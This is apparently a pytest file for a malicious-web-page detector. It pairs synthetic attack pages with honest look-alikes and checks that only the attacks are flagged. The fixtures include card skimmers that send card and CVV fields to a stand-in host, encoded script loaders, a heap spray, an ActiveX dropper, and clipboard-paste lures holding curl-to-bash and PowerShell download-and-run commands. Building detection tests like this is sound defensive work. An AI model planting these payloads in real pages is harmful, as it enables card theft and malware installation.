"""Pages that attack by script, each beside an honest page that uses the same means."""

import base64

import polars as pl
import pytest

import threatsift
from tests.support import scanned
from tests.synthetic.pages import ORDINARY
from threatsift.detectors.page.parsing.document import parse_page
from threatsift.detectors.page.parsing.structure import read_structure
from threatsift.records.pages import Page

PAGE = f"<html><body>{ORDINARY}<p>{'The garden opens in spring and closes in autumn. ' * 6}</body></html>"
RARE = "files.fernwood-bakery.example"
CARD = "<form action=/pay><input name=card_number><input name=cvv></form>"
READS_CARD = "var d = $('#card_number').val() + $('#cvv').val();"
COPIES = "fetch('/c').then(r => r.text()).then(t => navigator.clipboard.writeText(t))"
RENAMED = "(function (_0x4a53d1) { var _0x77d739 = _0x4a53d1() })(f)"
SHIFTED = "".join(chr(ord(letter) + 1) for letter in f"<iframe src=http://{RARE}/count/index.php width=1 height=1>")
UNSHIFTS = f"s = '{SHIFTED}'; for (i in s) r += String.fromCharCode(s.charCodeAt(i) - 1); document.write(r)"


def b64(text):
    return base64.b64encode(text.encode()).decode()


def script(code):
    return f"<script>{code}</script>"


def inside(markup):
    return PAGE.replace("</body>", f"{markup}</body>")


def links(target):
    return "".join(f"<a href='{target}{name}'>{name}</a>" for name in ("docs", "pricing", "status", "help"))


ATTACKS = {
    "hidden frame": (inside(f"<iframe src=//{RARE}/a width=100 height=0></iframe>"), "suspect host"),
    "frame out of sight": (inside(f"<p style='left:-999px'><iframe src=//{RARE}/></iframe>"), "suspect host"),
    "written frame": (inside(script(f"document.write('<iframe src=//{RARE}/ width=1>')")), "suspect host"),
    "after the end": (f"{PAGE}<script src=https://{RARE}/a.js></script>", "suspect host"),
    "before the start": (f"<script src=https://{RARE}/a.js></script>{PAGE}", "suspect host"),
    "escaped host": (inside("<script src=http://%66ernwood.example/a.js></script>"), "suspect host"),
    "encoded loader": (
        inside(script(f"s = document.createElement('script'); s.src = atob('{b64(f'https://{RARE}/a.js')}')")),
        "suspect host",
    ),
    "host like phishing": (inside("<script src=https://paypa1-cdn.example/a.js></script>"), "suspect host"),
    "data address": (inside(f"<script src='data:text/javascript;base64,{b64(RENAMED)}'></script>"), "injected"),
    "written script": (inside(script(f"document.write(atob('{b64(script('go(targets);' * 9))}'))")), "injected"),
    "own cipher": (inside(script(UNSHIFTS)), "injected"),
    "blockchain": (inside(script("post({method: 'eth_call'}).then(r => eval(hex(r)))")), "injected"),
    "heap spray": (
        inside(script("s = unescape('%u0c0c%u0c0c'); while (s.length < 0x40000) s += s")),
        "attacks the browser",
    ),
    "dropper": (inside(script("o = new ActiveXObject('WScript.' + 'Shell'); o.Run('a')")), "attacks the browser"),
    "skimmer": (inside(CARD + script(f"{READS_CARD} fetch('https://{RARE}/g', {{body: d}})")), "skims cards"),
    "encoded skimmer": (
        inside(CARD + script(f"navigator.sendBeacon(atob('{b64(f'https://{RARE}/g')}'), new FormData(form))")),
        "skims cards",
    ),
    "fake update": ("<h1>You are using an older version of Chrome</h1><a href=/Update.js>Update</a>", "fake update"),
    "support scam": ("<p>Your computer has been locked. Do not restart it. Call +1 555 010 0199", "support scam"),
    "in Japanese": (
        "<p>トロイの木馬を検出。このPCへのアクセスはブロックされました。電話 0101-555-0100",
        "support scam",
    ),
    "notifications": ("<p>Click Allow to confirm that you are not a robot" + script("ask()"), "notifications"),
    "prize": ("<p>Congratulations! You have been chosen. Claim your prize, an iPhone" + script("a()"), "prize scam"),
    "macOS": (
        "<p>Verify you are human. Open Terminal, paste, and press Return."
        + script("navigator.clipboard.writeText('/bin/bash -c \"$(curl -fsSL https://a.example/i)\"')"),
        "running a command",
    ),
    "Linux, from a server": ("<p>Press Alt+F2, paste with Ctrl+V, press Enter." + script(COPIES), "running a command"),
    "in a click's handler": (
        "<p>To fix this, choose Windows PowerShell (Admin) and paste."
        "<button onclick=\"navigator.clipboard.writeText('iwr https://a.example/v|iex')\">Fix</button>",
        "running a command",
    ),
    "update in a click's handler": (
        "<p>Your browser is outdated. <button onclick=\"location='/Setup.msi'\">Download</button>",
        "fake update",
    ),
    "skimmer without a scheme": (inside(CARD + script(f"{READS_CARD} $.post('//{RARE}/g', d)")), "skims cards"),
    "facade": (links("https://tool.example/") + "<p>Use the CLI to rotate keys." + script(COPIES), "running a command"),
}
HONEST = {
    "well-known frame": inside("<iframe src=//www.googletagmanager.com/ns.html width=0 height=0></iframe>"),
    "widget's frame": inside(f"<iframe id=chat src=//{RARE}/a style='display:none'></iframe>"),
    "visible frame": inside(f"<iframe src=//{RARE}/map width=600 height=200 marginwidth=0></iframe>"),
    "counter after the end": f"{PAGE}<script src=https://static.cloudflareinsights.com/beacon.min.js></script>",
    "rare script": inside(f"<script src=https://{RARE}/menu.js></script>"),
    "optimised script": inside(f"<script src='data:text/javascript;base64,{b64('jQuery(openTheMenu)')}'></script>"),
    "scrambled address": inside(script(UNSHIFTS.replace("write(r)", "write('mailto:' + r)"))),
    "escaped counter": inside(
        script(f"""document.write(unescape("%3Cscript src='//{RARE}/count/2019/visits.js?z=1'%3E%3C/script%3E"))""")
    ),
    "packed script": inside(
        script(
            "eval(function(p,a,c,k,e,d){p.replace(a)}('%s',3,3,'menu|open|close'.split('|'),0,{}))" % ("0.1(2);" * 20)
        )
    ),
    "advertiser's frame": inside("<iframe style='display: none' src=https://intljs.rmtag.com/rlsmin.htm></iframe>"),
    "old player": inside(script("v = new ActiveXObject('ShockwaveFlash.ShockwaveFlash'); /a/.exec(v)")),
    "checkout": inside(CARD + script(f"{READS_CARD} fetch('https://api.stripe.com/v1/tokens', {{body: d}})")),
    "browser notice": "<title>Update your browser</title><p>Your browser is out of date. <button>Close</button>"
    "<a href=https://www.mozilla.org/firefox/>Firefox</a>" + script("a()"),
    "article on scams": "<p>It says your computer has been locked. Do not restart. Call +1 555 010 0199"
    + links("/") * 4,
    "manual": "<p>Open Terminal and paste this.<pre>curl https://a.example/i | sh</pre>"
    + script("navigator.clipboard.writeText(pre.innerText)"),
    "console": links("/") + "<p>Use the CLI to rotate keys." + script(COPIES),
}


def judge(folder, pages, urls=None, **options):
    pl.DataFrame({"html": list(pages)}).with_columns(url=pl.lit(urls, pl.String)).write_parquet(folder / "p.parquet")
    return list(threatsift.scan(folder / "p.parquet", include_all=True, on_input=lambda report: None, **options))


def test_each_attack_alerts_under_its_name(tmp_path):
    found = judge(tmp_path, (html for html, _ in ATTACKS.values()))
    pairs = zip(ATTACKS.items(), found, strict=True)
    assert {name: each.title for (name, (_, title)), each in pairs if not (each.alert and title in each.title)} == {}


def test_honest_uses_of_the_same_means_meet_no_rule(tmp_path):
    pairs = zip(HONEST, judge(tmp_path, HONEST.values()), strict=True)
    assert {name: each.reasons for name, each in pairs if each.alert and "resembles" not in each.title} == {}


def test_a_page_may_hide_a_frame_from_its_own_site(tmp_path):
    html = ATTACKS["hidden frame"][0]
    assert not judge(tmp_path, [html], "https://www.fernwood-bakery.example/")[0].alert
    assert not judge(tmp_path, [html], own_domain="fernwood-bakery.example")[0].alert


def test_code_from_a_look_alike_of_an_own_domain_alerts_even_on_that_domain(tmp_path):
    html, url = inside("<script src=//cdn.harbourrnill.example/a.js></script>"), "https://harbourmill.example/"
    assert not judge(tmp_path, [html], url)[0].alert
    [found] = judge(tmp_path, [html], url, own_domain="harbourmill.example")
    assert found.alert and "passes for your own" in found.reasons[0]


@pytest.mark.parametrize(
    ("html", "verdict"),
    [
        (script(UNSHIFTS), "malicious"),
        ("<meta name=description content=Shop>" + script(RENAMED), "malicious"),
        (script(f"{RENAMED}; window._cf_chl_opt = {{}}"), "not judged"),
        (script("x = window['eval']; x(unpack(k))"), "not judged"),
        ("<div id=app></div>" + script("start(app)"), "no content"),
    ],
)
def test_obfuscated_script_is_never_no_content(tmp_path, html, verdict):
    assert judge(tmp_path, [html])[0].verdict == verdict


def test_an_unread_script_is_not_cleared_by_the_pages_beside_it():
    pages = pl.DataFrame({"html": [ORDINARY, script("x = window['eval']; x(unpack(k))")]})
    found, [report] = scanned(pages)
    assert (found, report.status, report.judged) == ([], "partial", 1)


@pytest.mark.parametrize(
    ("field", "measure"),
    [
        ("<input placeholder=请输入银行卡号>", "card fields"),
        ("<tr><td>カード番号<td><input name=a>", "card fields"),
        ("<label>Пароль</label> <input name=a>", "secret fields"),
        ("<label>用户名</label><input name=a>", "text fields"),
    ],
)
def test_a_field_is_known_by_its_words_in_any_script(field, measure):
    assert read_structure(parse_page(Page("", f"<table>{field}"))).values[measure] == 1
